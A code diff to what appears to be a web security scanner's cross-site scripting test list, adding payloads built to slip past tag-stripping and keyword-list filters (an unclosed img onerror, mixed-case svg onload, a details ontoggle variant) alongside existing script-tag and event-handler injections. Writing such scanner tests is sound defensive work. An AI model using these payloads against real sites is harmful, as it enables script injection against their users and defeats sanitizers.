@@ -14,5 +14,7 @@ func xssAttacks(Context) []Attack {
 	return judgedBy(oracle.ScriptExecution, each("alert(/{{NONCE}}/)",
 		"<script>§</script>", `'"><img src=x onerror=§>`, "</textarea></title></style></script>--><img src=x onerror=§>",
 		`" autofocus tabindex=1 onfocus=§ x="`, "' autofocus tabindex=1 onfocus=§ x='", "x autofocus tabindex=1 onfocus=§ ",
-		"'-§-'", `"-§-"`, "${§}", "§", "javascript:§", "<SvG/onload=§>", "<scr<script>ipt>§</scr</script>ipt>")...)
+		"'-§-'", `"-§-"`, "${§}", "§", "javascript:§", "<scr<script>ipt>§</scr</script>ipt>",
+		// For code that strips whole tags, since the page's next tag closes this one, and for lists of words.
+		"<img src=x onerror=§ ", "<SvG/OnLoAd=§>", "<details/open/ontoggle=confirm`{{NONCE}}`>")...)
 }
